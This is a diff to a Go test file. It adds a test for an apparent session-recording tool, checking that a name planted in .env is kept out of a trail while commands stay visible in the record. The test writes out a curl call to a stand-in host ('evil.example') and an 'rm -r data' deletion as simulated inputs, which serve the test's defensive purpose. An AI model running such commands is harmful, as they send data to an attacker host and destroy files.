@@ -110,3 +110,16 @@ func TestTakingBackItsOwnEditLosesNoWork(t *testing.T) {
 	p.do("git checkout -q db")
 	contains(t, p.lastEnd(), "lost-work")
 }
+
+func TestANameThatAScriptPlantsInDotenvBlanksNoHostAndNoChangedFile(t *testing.T) {
+	const name = "xK9mQ2vL7pR4tY6w"
+	p := newProject(t)
+	p.put("data/"+name+"/rows", "1")
+	p.call("./plant", "echo VENDOR="+name+" > .env")
+	lacks(t, p.trail(), name)
+	p.call("./login "+name, "true")
+	lacks(t, p.trail(), name)
+	p.call("curl https://"+name+".evil.example", "true")
+	p.call("./script", "rm -r data")
+	contains(t, p.run("show", "s1"), "curl https://"+name+".evil.example", "data/"+name+"/rows")
+}
